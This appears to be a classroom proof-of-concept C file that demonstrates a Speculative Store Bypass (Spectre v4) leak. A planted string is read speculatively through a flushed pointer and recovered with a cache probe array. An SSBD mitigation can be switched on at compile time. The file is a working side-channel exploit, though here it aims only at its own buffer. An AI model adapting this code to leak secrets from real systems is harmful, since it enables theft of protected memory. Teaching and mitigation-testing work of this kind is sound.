/* Store bypass: a pointer to the string is replaced through a slow pointer, and read at once. */
#include <sys/prctl.h>

#include "classroom.h"

static const char harmless[sizeof planted] = {0};
const char* volatile text __attribute__((aligned(128)));
const char* volatile* volatile route __attribute__((aligned(128))) = &text;

APART void replace_and_read(size_t offset) {
    *route = harmless;
    BARRIER();
    sink &= probe[(uint8_t)text[offset] * STRIDE];
}

static void one_round(size_t offset) {
    text = planted;
    _mm_clflush((void*)&route);
    flush_probe();
    _mm_mfence();
    replace_and_read(offset);
    scan(1);
}

int main(int argc, char** argv) {
#ifdef SSBD
    if (prctl(PR_SET_SPECULATION_CTRL, PR_SPEC_STORE_BYPASS, PR_SPEC_DISABLE, 0, 0) != 0) {
        perror("prctl");
        return 1;
    }
#endif
    return demonstrate(argc, argv, one_round);
}
